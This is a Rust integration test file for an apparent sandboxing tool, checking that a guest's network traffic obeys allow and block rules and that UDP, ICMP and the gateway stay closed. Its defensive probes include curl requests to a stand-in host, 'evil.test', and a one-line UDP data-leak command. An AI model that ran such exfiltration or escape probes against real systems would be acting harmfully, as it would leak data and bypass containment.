//! The guest's network, against test hosts in namespaces with no route out.

mod forwards;
mod host_tools;
mod policies;
mod requests;
mod secrets;
mod ssh;

use std::io::{self, Read, Write};

use clawk_lab::{Lab, Server};

use crate::fixture::{Outcome, Project, assert_contains};

fn denied(project: &Project) -> Vec<(String, u64)> {
    let payload = project.json(&["network", "denials"]);
    let entry = |denial: &serde_json::Value| {
        (denial["host"].as_str().unwrap().into(), denial["count"].as_u64().unwrap())
    };
    payload["denials"].as_array().unwrap().iter().map(entry).collect()
}

#[test]
fn an_allowed_name_works_and_another_is_refused_unresolved_and_logged() {
    let lab = Lab::enter();
    let server = lab.name("good.test").name("evil.test").serve_http(80, "hello");
    let project = Project::new();
    assert_eq!(
        project
            .clawk(&["run", "--allow", "good.test", "--", "curl", "-sS", "http://good.test/"])
            .succeeds(),
        "hello"
    );
    for _ in 0..2 {
        assert_contains(
            &project.clawk(&["run", "--", "curl", "-sS", "http://evil.test/"]).fails_with(7),
            "blocked evil.test; to allow one, run `clawk network allow repo evil.test:80`",
        );
    }
    project.script(&format!("curl -sS http://{}/", lab.address())).fails_with(7);

    assert_eq!(server.connections(), 1);
    assert!(!lab.queries().iter().any(|name| name.contains("evil")), "{:?}", lab.queries());
    let expected = [(lab.address().to_string(), 1), ("evil.test".into(), 2)];
    assert_eq!(denied(&project), expected);
    project.clawk(&["down"]).succeeds();
    assert_eq!(denied(&project), expected);
    project.script("curl -s http://good.test/ && curl -s http://evil.test/").fails_with(7);
    assert_eq!(denied(&project)[0], ("evil.test".into(), 3));
}

#[test]
fn rules_act_on_a_running_sandbox() {
    let lab = Lab::enter();
    let _server = lab.name("api.good.test").serve_http(80, "hello");
    let project = Project::new();
    let curl = || project.script("curl -sS http://api.good.test/");
    curl().fails_with(7);
    project.clawk(&["network", "allow", "api.good.test"]).succeeds();
    assert_eq!(curl().succeeds(), "hello");
    project.clawk(&["network", "block", "repo", "good.test"]).succeeds();
    curl().fails_with(7);
    project.clawk(&["network", "remove", "good.test"]).succeeds();
    assert_eq!(curl().succeeds(), "hello");
    assert_eq!(project.json(&["network", "list"])["allow"], serde_json::json!(["api.good.test"]));
}

#[test]
fn half_close_and_bulk_data_cross_in_both_directions() {
    let lab = Lab::enter();
    let _server = Server::start(lab.name("good.test").listen(7000), |mut stream| {
        let received = io::copy(&mut stream, &mut io::sink())?;
        write!(stream, "{received:08}")?;
        io::copy(&mut io::repeat(b'x').take(8_000_000), &mut stream).map(drop)
    });
    let client = "import socket
s = socket.create_connection(('good.test', 7000))
s.sendall(bytes(8000000))
s.shutdown(socket.SHUT_WR)
reply = s.makefile('rb').read()
print(reply[:8].decode(), reply.count(b'x'))";
    let project = Project::new();
    assert_eq!(
        project.clawk(&["run", "--allow", "good.test", "--", "python3", "-c", client]).succeeds(),
        "08000000 8000000"
    );
    // Nothing listens there, so the guest's connect itself must fail.
    project.script("curl -sS http://good.test:7001/").fails_with(7);
}

#[test]
fn udp_icmp_and_the_gateway_are_closed_like_tcp() {
    let lab = Lab::enter();
    let socket = lab.name("evil.test").bind_udp(9999);
    let on_loopback = Server::echo(std::net::TcpListener::bind("127.0.0.1:8000").unwrap());
    let project = Project::new();
    project.sh("bash -c 'echo leak > /dev/udp/evil.test/9999'; ! ping -c1 -W5 evil.test");
    project
        .script("curl -sS http://$(ip route | awk '/default/ { print $3 }'):8000/")
        .fails_with(7);
    project.script("curl -sS http://host.clawk.internal:8000/").fails_with(7);

    socket.set_nonblocking(true).unwrap();
    assert_eq!(socket.recv(&mut [0; 16]).unwrap_err().kind(), io::ErrorKind::WouldBlock);
    assert_eq!(on_loopback.connections(), 0);
    assert_eq!(denied(&project).iter().filter(|(host, _)| host == "evil.test").count(), 2);
}
